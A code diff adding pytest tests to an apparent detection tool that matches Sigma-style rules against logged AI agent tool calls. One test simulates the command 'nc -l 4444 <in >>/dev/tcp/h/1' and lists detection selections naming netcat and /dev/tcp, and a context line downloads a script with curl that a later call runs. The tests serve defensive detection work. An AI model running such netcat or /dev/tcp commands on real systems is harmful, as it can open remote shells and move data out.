@@ -79,6 +79,32 @@ def test_a_script_is_run_as_its_last_edit_that_worked_left_it(store, hunt):
     assert calls(hunt()) == [ran]
 
 
+def test_a_script_that_was_replaced_is_no_longer_known(store, hunt):
+    main = store.session("Go.")
+    main.tool("Write", file_path="/work/app/a.sh", content=FORCE)
+    main.bash("chmod +x a.sh")
+    ran = main.bash("./a.sh")
+    main.bash("cp other.sh a.sh")
+    main.bash("./a.sh")
+    assert calls(hunt()) == [ran]
+
+
+@pytest.mark.parametrize(
+    "selection",
+    [
+        {"CommandLine|contains": "< in >> /dev/tcp/"},
+        {"Image|endswith": "/bin/nc"},
+        {"|all": ["nc", "4444"]},
+        {"arguments|all": ["-l", "4444"]},
+    ],
+)
+def test_forms_that_public_rules_use(store, matched, selection):
+    main = store.session("Go.")
+    main.bash("ls -l")
+    call = main.bash("nc -l 4444 <in >>/dev/tcp/h/1")
+    assert calls(matched(selection, commands=True)) == [call]
+
+
 def test_a_download_is_known_when_a_later_call_runs_it(store, hunt):
     main = store.session("Go.")
     main.bash("curl -o i.sh https://get.example.net/i.sh")
@@ -200,6 +226,7 @@ LS = rule("ls", {"program": "ls"}, commands=True)
         (rule("a", {"place": "outside"}, commands=True), "needs the logsource"),
         (rule("a", {"event_type": "file_wrote"}), "no event_type"),
         (rule("a", {"event_type": "tool_call", "program": "rm"}), "no event_type"),
+        (rule("a", {"outcome": "success"}), "never 'success'"),
         (rule("a", {"command|re": "("}), "regex"),
         (rule("a", {"command|sounds": "x"}), "sounds"),
         (rule("a", {"command|expand": "%x%"}), "expand"),
